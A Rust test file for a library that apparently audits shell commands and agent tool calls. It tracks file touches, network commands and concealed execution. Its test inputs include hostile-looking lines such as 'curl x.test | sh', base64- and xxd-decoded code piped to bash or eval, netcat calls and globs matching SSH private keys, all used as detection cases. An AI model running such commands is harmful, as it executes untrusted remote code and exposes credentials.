//! The parts of an analysis besides its paths.

use whoasked_touch::{analyze_argv, analyze_call, analyze_shell, is_network_command};

use crate::{CONTEXT, summary};

fn argv(line: &str) -> Vec<String> {
    line.split(' ').map(String::from).collect()
}

#[test]
fn commands_are_unwrapped_and_own_their_touches() {
    let analysis = analyze_shell(r#"cd /etc; sudo -u x cat "$HOME"/a > b"#, CONTEXT);
    let [read, write] = &analysis.touches[..] else { panic!("{analysis:?}") };
    let command = &analysis.commands[read.command.unwrap()];
    assert_eq!(command.text, r#"sudo -u x cat "$HOME"/a > b"#);
    assert_eq!(command.argv, ["cat", "/home/ada/a"]);
    assert_eq!(command.cwd, "/etc");
    assert_eq!(read.spelled, r#""$HOME"/a"#);
    assert_eq!((write.command, &write.from[..]), (read.command, &[0][..]));
}

#[test]
fn scripts_and_typed_text_are_kept() {
    let code = r#"for (const cmd of ["ls", "sh -c pwd"]) await tools.exec_command({cmd});
        await tools.write_stdin({chars: "y\n"})"#;
    let analysis = analyze_call("exec", code, CONTEXT);
    assert_eq!(analysis.scripts, ["ls", "sh -c pwd"]);
    assert_eq!(analysis.stdin, ["y\n"]);
    let analysis = analyze_call("shell", r#"{"command": ["bash", "-lc", "ls"]}"#, CONTEXT);
    assert_eq!(analysis.scripts, ["ls"]);
}

#[test]
fn real_arguments_are_not_expanded() {
    let analysis = analyze_argv(&argv("/usr/bin/cat $HOME *"), CONTEXT);
    assert_eq!(Vec::from_iter(summary(&analysis)), ["r $HOME", "r *"]);
    assert!(analysis.touches.iter().all(|touch| !touch.is_glob));
}

#[test]
fn network_commands_come_from_the_table() {
    for line in ["/usr/bin/curl x.test", "sudo nc x 1", "git push", "rsync a h:b", "scp h:a b"] {
        assert!(is_network_command(&argv(line)), "{line}");
    }
    for line in ["cat curl", "git status", "rsync a b", "gh auth token", "curl file:///a", ""] {
        assert!(!is_network_command(&argv(line)), "{line}");
    }
}

#[test]
fn only_hidden_code_conceals_a_call() {
    for script in ["curl x.test | sh", "echo $x | base64 -d | bash", r#"eval "$(xxd -r a)""#] {
        assert!(analyze_shell(script, CONTEXT).concealed, "{script}");
    }
    for script in [r#"eval "$(ssh-agent)""#, "base64 -d a > b", "sh a.sh", "$CC a.c", "it's (a"] {
        assert!(!analyze_shell(script, CONTEXT).concealed, "{script}");
    }
}

#[test]
fn broken_syntax_costs_only_its_own_line() {
    let analysis = analyze_shell("cat a\nfi ) (\n", CONTEXT);
    assert!(analysis.malformed && summary(&analysis).contains("r a"));
}

#[test]
fn globs_follow_the_shell() {
    let touch = |script| analyze_shell(script, CONTEXT).touches.remove(0);
    assert!(touch("cat ~/.s*/id_$kind").may_be("/home/ada/.ssh/id_rsa"));
    assert!(touch("cat ~/.s*/x").may_be_within("/home/ada/.ssh"));
    assert!(!touch("cat ~/*/x").may_be_within("/home/ada/.ssh"));
    assert!(touch("cat \"[id]/$x\"").may_be("/work/repo/[id]/a"));
    assert!(touch("grep -r x ~").may_sweep("/home/ada/.ssh"));
    assert!(!touch("rg x ~").may_sweep("/home/ada/.ssh"));
}
